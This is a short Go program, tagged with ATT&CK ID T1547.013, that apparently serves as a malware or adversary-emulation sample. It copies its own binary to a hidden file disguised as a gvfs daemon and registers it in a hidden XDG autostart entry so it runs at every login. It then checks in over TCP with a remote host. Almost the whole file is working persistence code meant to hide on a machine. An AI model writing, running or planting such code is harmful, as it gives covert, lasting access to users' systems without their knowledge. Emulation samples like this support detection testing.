// T1547.013: hides a copy of itself, autostarts it and checks in.
package main

import (
	"net"
	"os"
	"time"
)

func main() {
	if _, err := os.Stat("/usr/lib/startup/."); err != nil {
		os.Exit(2)
	}
	home := os.Getenv("HOME")
	self, _ := os.ReadFile("/proc/self/exe")
	os.MkdirAll(home+"/.config/autostart", 0o755)
	os.WriteFile(home+"/.config/.gvfsd", self, 0o755)
	entry := "[Desktop Entry]\nType=Application\nName=gvfs\nNoDisplay=true\nExec=" + home + "/.config/.gvfsd\n"
	os.WriteFile(home+"/.config/autostart/gvfs.desktop", []byte(entry), 0o644)
	if c, err := net.DialTimeout("tcp", "203.0.113.8:7443", 3*time.Second); err == nil {
		c.Write([]byte("installed\n"))
	}
}
